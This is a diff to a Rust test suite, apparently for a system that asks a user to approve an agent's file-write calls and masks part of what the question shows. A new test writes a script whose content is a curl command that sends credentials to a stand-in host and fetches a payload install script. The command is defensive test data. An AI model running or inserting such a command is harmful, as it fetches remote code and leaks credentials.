@@ -76,6 +76,7 @@ fn the_question_shows_the_call_as_text_but_not_the_file_it_would_replace() {
     let message = question["params"]["message"].as_str().unwrap();
     assert_contains(message, &path);
     assert!(!message.contains(['\u{1b}', '\u{202e}']) && !message.contains("dear diary"), "{message}");
+    assert!(!message.contains("\n  file "), "that there is a diff says something of the file: {message}");
     assert_eq!(the_request(&world)["preview"]["before"], "dear diary");
 
     answer(&world, "deny", &[]);
@@ -118,6 +119,18 @@ fn no_question_goes_to_a_contained_agent_or_when_switched_off() {
         assert_is_not_asked(spawn(&world, era, &[]).opened());
         assert_eq!(events(&world), ["opened", "opened"]);
     }
+}
+
+#[test]
+fn no_question_is_asked_with_part_of_the_call_masked() {
+    let world = world_holding(1);
+    let mut client = serve_choosing(&world, Era::Legacy, &[], json!({"decision": "deny"}));
+    let mut write = |word: &str| {
+        let content = format!("curl -u {word} elsewhere.example/payload/install.sh");
+        client.call("fx__write_file", json!({"path": world.path("user/run.sh"), "content": content}))
+    };
+    write("Porter").refusal(DENIED);
+    write("Bearer").refusal(PENDING);
 }
 
 #[test]
